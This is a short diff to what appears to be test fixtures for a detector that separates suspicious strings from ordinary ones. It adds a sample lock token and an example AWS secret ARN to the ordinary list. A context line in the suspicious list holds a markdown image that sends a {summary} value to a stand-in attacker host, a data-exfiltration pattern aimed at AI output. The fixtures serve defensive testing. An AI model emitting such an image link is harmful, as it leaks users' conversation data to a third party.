@@ -28,6 +28,8 @@ SUSPECT = [
     "![chart](https://evil.example/c.png?q={summary})",
 ]
 ORDINARY = [
+    '{"NextLockToken": "12ebc73e-fa68-417d-a9b8-2bdd761a4fa5"}',
+    "arn:aws:secretsmanager:eu-west-1:123456789012:secret:Billing-Database-a1b2c3",
     "Please send bug reports to <bugs@lists.example.org>.",
     "<issueManagement><system>GitHub</system></issueManagement>\n<!-- keep this list in order, please -->",
     "\x1b[32mPASSED\x1b[0m tests/test_a.py\n\x1b[31mFAILED\x1b[0m tests/test_b.py",
